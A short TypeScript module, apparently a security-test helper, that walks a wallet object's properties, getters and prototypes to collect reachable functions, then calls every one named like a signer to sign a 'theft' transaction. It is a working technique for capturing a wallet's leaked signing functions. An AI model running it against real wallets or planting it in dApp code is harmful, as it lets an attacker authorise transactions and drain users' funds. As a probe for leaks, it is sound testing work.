import type { WalletAccount } from '@wallet-standard/core';

/** Every function reachable from `root` through properties, getters and prototypes. */
export function functionsWithin(root: unknown, receiver: unknown = root): Set<unknown> {
  const builtIn = new Set<unknown>([Object.prototype, Function.prototype, Array.prototype, Object, Function]);
  const seen = new Set<unknown>();
  const visit = (value: unknown, depth: number): void => {
    if (Object(value) !== value || builtIn.has(value) || seen.has(value) || depth > 6) return;
    if (ArrayBuffer.isView(value)) return;
    seen.add(value);
    visit(Object.getPrototypeOf(value), depth + 1);
    for (const key of Reflect.ownKeys(value as object)) {
      const descriptor = Object.getOwnPropertyDescriptor(value, key);
      visit(descriptor?.value, depth + 1);
      for (const self of [value, receiver]) {
        try {
          const read = descriptor?.get?.call(self);
          if (key !== 'signTransaction') visit(read, depth + 1);
          else seen.add(read);
        } catch {
          // A getter with private fields refuses the wrong receiver.
        }
      }
    }
  };
  visit(root, 0);
  return new Set([...seen].filter((value) => typeof value === 'function'));
}

/**
 * Asks each captured function that has a signing name to sign the theft, and says how many there were. The wallet's
 * own functions are named as their methods; ours have no name.
 */
export async function tryEach(
  loot: Iterable<unknown>,
  account: WalletAccount,
  theft: number[],
): Promise<number> {
  const signers = [...new Set(loot)].filter((item) => typeof item === 'function' && /^sign/.test(item.name));
  for (const signer of signers as ((input: object) => Promise<unknown>)[]) {
    await signer({ account, transaction: Uint8Array.from(theft) }).catch(() => {});
  }
  return signers.length;
}
